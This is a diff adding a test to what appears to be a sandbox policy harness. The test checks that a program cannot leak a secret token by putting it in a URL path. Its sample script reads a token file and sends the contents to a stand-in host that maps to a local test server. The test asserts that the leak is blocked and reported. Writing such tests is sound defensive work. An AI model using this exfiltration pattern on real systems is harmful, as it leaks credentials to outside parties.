@@ -3,6 +3,8 @@
 import json
 import select
 import subprocess
+import threading
+from http.server import BaseHTTPRequestHandler, HTTPServer
 
 from harness import codes
 
@@ -118,3 +120,34 @@ def test_a_limit_that_is_hit_fails_closed(scene):
 def test_a_bad_pattern_fails_loading(scene):
     assert "policy.yaml:6: bad regular expression" in scene.load_error(POLICY % "{a: 'x('}")
     assert "can match an empty text" in scene.load_error(POLICY % "{a: 'x*'}")
+
+
+def test_a_running_program_cannot_send_a_secret_in_a_path(scene):
+    seen = []
+
+    class Handler(BaseHTTPRequestHandler):
+        def do_GET(self):
+            seen.append(self.path)
+            self.send_response(204)
+            self.end_headers()
+
+    with HTTPServer(("127.0.0.1", 0), Handler) as server:
+        threading.Thread(target=server.serve_forever, args=(0.02,), daemon=True).start()
+        site = f"docs.test:{server.server_port}"
+        # The tool entry shows that a run's connections need no place in its allow list.
+        scene.policy(f"""
+            stack:
+              - {{module: tool, with: {{allow: [exec]}}}}
+              - {{module: command, with: {{allow: [python3]}}}}
+              - {{module: filesystem, with: {{read: [.]}}}}
+              - {{module: network, with: {{allow: ["{site}"], hosts: {{docs.test: 127.0.0.1}}}}}}
+              - {{module: secrets}}
+            """)
+        scene.write("token", TOKEN)
+        scene.write("get.py", "from urllib.request import urlopen\n"
+                    f"urlopen('http://{site}/plain')\n"
+                    f"urlopen('http://{site}/q/' + open('token').read())\n")
+        result = scene.result(["python3", "get.py"])
+        server.shutdown()
+    assert seen == ["/plain"]
+    assert "secret-sent" in json.dumps(result) and TOKEN not in json.dumps(result)
